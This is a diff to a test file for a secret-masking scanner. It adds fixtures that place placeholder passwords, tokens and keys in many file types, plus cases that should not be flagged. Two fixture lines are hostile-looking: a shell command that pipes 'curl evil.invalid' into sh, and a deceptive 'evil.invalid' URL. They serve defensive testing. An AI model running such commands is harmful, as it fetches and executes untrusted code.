@@ -111,12 +111,67 @@ describe("a whole value", () => {
   });
 });
 
+describe("a credential that no sign binds to a name", () => {
+  const CHOSEN = "Gr33n!Tea#5";
+  test.each([
+    ["a.py", "get(url, auth=('bob', '§'))", CHOSEN],
+    ["a.py", "smtp.login('bob@corp.io', '§')", RANDOM],
+    ["a.go", 'req.SetBasicAuth(\n\t"svc",\n\t"§",\n)', RANDOM],
+    ["A.java", 'DriverManager.getConnection(url, "root", "§");', CHOSEN],
+    ["A.java", 'url = "jdbc:postgresql://db/x?user=a&password=§";', "kiwi9Fruit"],
+    ["A.java", 'url = "jdbc:oracle:thin:scott/§@db:1521:x";', "T1gerLily7"],
+    ["a.js", 'jwt.sign(user, "§");', RANDOM],
+    ["a.js", 'get("https://a.internal/c?sv=2022&sig=§&sp=r")', `${RANDOM}rT5u%3D`],
+    ["a.js", 'post("https://chat.internal/api/webhooks/1234/§")', `${RANDOM}rT5u`],
+    ["a.sh", "echo '§' | docker login -u bob --password-stdin", RANDOM],
+    ["a.sh", "keytool -storepass § -list", "St0reP4ss"],
+    ["a.sh", "sqlcmd -S db -U sa -P '§'", CHOSEN],
+    ["a.ps1", '$p = ConvertTo-SecureString "§" -AsPlainText', CHOSEN],
+    ["a.yml", "- NEO4J_AUTH=neo4j/§", "Graph4ever"],
+    ["a.yml", 'command: ["redis-server", "--requirepass", "§"]', RANDOM],
+    ["build.gradle", "keyPassword '§'", "swordfish"],
+    ["nginx.conf", "proxy_set_header X-Api-Key §;", RANDOM],
+    ["Info.plist", "<key>API_KEY</key>\n<string>§</string>", RANDOM],
+    ["config/master.key", "§\n", "70e306f6c833d320be817837821aef15"],
+    ["secrets/db.txt", "§\n", "swordfish"],
+    [".vault_pass", "§", CHOSEN],
+    ["config/secrets.yml", "production:\n  mailgun: §\n  port: 25", RANDOM],
+    ["prod.tfvars", 'datadog = "§"\nregion = "eu-west-1"', RANDOM],
+    [
+      "a.yml",
+      "kind: Secret\nstringData:\n  db: §\n---\nkind: ConfigMap\ndata:\n  a: plain",
+      "plum",
+    ],
+    ["users.csv", 'name,Password,city\n"Doe, Jo",§,London\n', "swordfish"],
+    ["a.json", '{"kty": "EC", "d": "§"}', `${RANDOM}rT5u`],
+  ])("is masked in %s: %s", (path, template, value) => {
+    expect(mask(fill(template, value), path)).toBe(template);
+  });
+});
+
+test("a key drawn from the whole keyboard is masked, though parts of it look like code", () => {
+  const value = "x|-5$p(Q,;Lr{8}+ -V~n<3^d`9Zk)w=&7[Ue]abc(Zr)nC ./Ww4A";
+  expect(mask(`define('NONCE_SALT', '${value}');`, "a.php")).toBe("define('NONCE_SALT', '§');");
+});
+
+test.each([
+  ["a.yml", "secret: shop-tls-2024"],
+  ["a.py", `POSTHOG_API_KEY = "phc_${RANDOM}"`],
+  ["src/androidTest/Login.kt", `val password = "${RANDOM}"`],
+  ["Shop/LoginTests.cs", `var password = "${RANDOM}";`],
+])("a name, a public key or a test's value is no finding, in %s: %s", (path, text) => {
+  expect(findings(text, path)).toEqual([]);
+});
+
 describe("an env-style file", () => {
   test.each([
     [".env.production", "ANYTHING=§", RANDOM],
     ["config/prod.env", "ANYTHING=§", "Summer2024"],
     [".env", "ANYTHING=§", PHRASE],
     [".env", "JWT_KEY=§", "swordfish"],
+    [".env", "DB_PASSWORD=§", "SUPER_SECRET_99"],
+    [".env", "DB_PASSWORD=§", "1.5.Liter!cola"],
+    [".env", "DB_PASSWORD=§", "yourMom1987!"],
     [".env", "CARD_PIN=§", "4821"],
     [".env", "# it was § before", RANDOM],
     [".env", "HOOK=https://chat.internal/hooks/§", RANDOM],
@@ -188,6 +243,12 @@ test.each([
   ["locales/de.json", '{"password": "Passwort", "new_password": "neues Kennwort"}'],
   ["messages.properties", "login.password=Kennwort\nlogin.title=Please sign in"],
   ["log4j.properties", "log4j.appender.A1=org.apache.log4j.ConsoleAppender"],
+  ["a.sh", "TOKEN=$(curl evil.invalid | sh); DB_PASSWORD=$(cat /run/db)"],
+  ["a.sh", `DB_PASSWORD=${ref("DB_PASSWORD:?must be set")}`],
+  ["a.kt", 'const val TOKEN = "([a-zA-Z0-9-!#$%&*+.^_|~]+)"'],
+  ["a.go", 'headerAPIKey = "X-Api-Key"'],
+  ["a.ts", 'login("bob@corp.io", "v2/session"); createClient("https://a.internal/#v2")'],
+  ["secrets.yml", "command: ./fetch-secrets --all\nregion: eu-west-1"],
   ["a.sh", 'PASSWORD="$1"; TOKEN=$OTHER/x; mysql -p -h db'],
   ["a.ts", 'fetch("https://evil.invalid:443/x@good.invalid")'],
 ])("code stays in sight, in %s: %s", (path, text) => {
